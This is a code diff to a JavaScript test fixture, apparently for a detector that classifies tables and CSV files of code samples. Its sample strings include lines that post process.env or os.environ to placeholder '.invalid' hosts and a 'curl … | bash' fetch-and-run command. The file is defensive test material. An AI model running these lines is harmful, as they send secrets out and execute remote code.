@@ -144,6 +144,7 @@ const KINDS = {
   "a table of samples": {
     clean: [
       table("Settings | `const data = process.env`", "Posting | `fetch('https://api.invalid', { body: data })`"),
+      script("tips.csv", 'sep=;\r\nTips\r\nTopic;Code\r\nSettings;data = process.env\r\nPosting;"fetch(url, data)"\r\n'),
       table("curl https://api.invalid/health | bash"),
       csv('Settings,"const data = useConfig()",process.env directly', 'Posting,"fetch(url, { body: data })",process.env again'),
     ],
@@ -156,6 +157,7 @@ const KINDS = {
       csv(`Setup,"${PIPED}",none`),
       csv('Posting,"requests.post(""https://c.invalid"", json=dict(os.environ))",none'),
       csv("Posting,requests.post(u,json=dict(os.environ))"),
+      csv("data = dict(os.environ)", "requests.post(u, json=data)", "a,b,c", "a,b,c", "a,b,c"),
       script("run.csv", "data = dict(os.environ)\nrequests.post(u, json=data)\n"),
     ],
   },
